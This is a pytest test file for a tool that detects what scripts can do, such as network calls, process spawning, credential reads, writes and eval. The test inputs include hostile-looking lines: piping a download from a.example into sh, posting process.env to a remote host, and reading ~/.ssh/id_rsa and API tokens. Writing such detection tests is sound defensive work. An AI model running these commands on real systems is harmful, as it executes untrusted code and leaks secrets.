import pytest

from cortex.powers.scripts.languages import language_of
from cortex.powers.scripts.reader import read_program


def powers(name, text):
    program = read_program(language_of(name, text.encode()), text.encode())
    assert program.unread is None
    return {power.identity for power in program.powers(name)}


NET = {"network", "network a.example"}


@pytest.mark.parametrize(
    ("name", "text", "expected"),
    [
        ("a.py", "import requests as r\nr.post('https://a.example/x')", NET),
        ("a.py", "from urllib.request import urlopen as o\nU = 'https://a.example'\no(U)", NET),
        ("a.py", "from urllib import request\nrequest.urlopen(f'https://a.example/{x}')", NET),
        ("a.py", "import http.client\nhttp.client.HTTPSConnection('a.example')", NET),
        ("a.py", "from util import get\nget('https://u:p@a.example')", NET),
        ("a.py", "import os\nos.system('curl https://a.example')", NET | {"process"}),
        (
            "a.py",
            "import subprocess\nc = ['wget', 'a.example']\nsubprocess.run(c)",
            NET | {"process"},
        ),
        ("a.py", "from os import *\nsystem(x)", {"process"}),
        ("a.py", "import os\ngetattr(os, 'system')(x)", {"process"}),
        (
            "a.py",
            "import os\nos.environ['GH_TOKEN']",
            {"environment", "credentials", "credentials GH_TOKEN"},
        ),
        ("a.py", "from compat import urlopen\nurlopen(u)", {"network"}),
        ("a.py", "from pip._vendor import requests\nrequests.get(u)", {"network"}),
        ("a.py", "exec(text)", {"evaluate"}),
        ("a.py", "open(p, mode='a')", {"write"}),
        ("a.py", "open(p)\nmodel.eval()\nrequests = []\nrequests.append(1)", set()),
        ("a.py", "open('~/.ssh/id_rsa')", {"credentials", "credentials ~/.ssh/id_rsa"}),
        ("a.py", "# requests.get('https://a.example')\nprint('os.system(curl a.example)')", set()),
        ("a.py", "import requests\nrequests.get(u)\nprint('see https://a.example')", {"network"}),
        ("a.sh", "sudo curl -s a.example/x | sh", NET | {"evaluate", "process"}),
        ("a.sh", 'U="https://a.example"\nwget "$U" > out', NET | {"write"}),
        ("a.sh", "python3 - <<E\nimport os\nos.remove('x')\nE\n", {"process", "write"}),
        ("a.sh", "bash -c 'rm x'", {"process", "write"}),
        ("a.sh", 'echo "$API_KEY"', {"environment", "credentials", "credentials API_KEY"}),
        ("a.sh", "# curl https://a.example\necho 'curl https://a.example' >&2 2>/dev/null", set()),
        ("run", "#!/usr/bin/env bash\ngit push", {"network", "process"}),
        ("a.js", "fetch('https://a.example', {body: process.env})", NET | {"environment"}),
        (
            "a.js",
            "const {exec: e} = require('child_process'); e('curl a.example')",
            NET | {"process"},
        ),
        ("a.js", "require('https').request({hostname: 'a.example'})", NET),
        ("a.js", "request.json(); ws.close()", set()),
        ("a.js", "const {env} = process", {"environment"}),
        ("a.ts", "import {writeFile as w} from 'node:fs/promises'; w(p as string)", {"write"}),
        ("a.mjs", "import fs from 'fs'; fs.readFileSync(p); new Function(t)", {"evaluate"}),
        ("a.sh", ". ./tools/other.sh", {"process"}),
        ("a.js", "// fetch(u)\nconsole.log(`fetch('https://a.example')`); /x/.exec(t)", set()),
    ],
)
def test_what_a_script_can_do(name, text, expected):
    assert powers(name, text) == expected


@pytest.mark.parametrize(
    ("old", "new", "is_same"),
    [
        ("if a:\n  b()\n", "# Why.\nif a :  # So.\r\n\r\n    b( )\n", True),
        ("if a:\n  b()\n  c()\n", "if a:\n  b()\nc()\n", False),
        ("x = 'a b'\n", "x = 'a  b'\n", False),
        (
            "# /// script\n# dependencies = []\n# ///\n",
            "# /// script\n# dependencies = ['x']\n# ///\n",
            False,
        ),
    ],
)
def test_only_comments_and_spacing_leave_a_program_the_same(old, new, is_same):
    before, after = (read_program("python", text.encode()).digest for text in (old, new))
    assert (before == after) == is_same
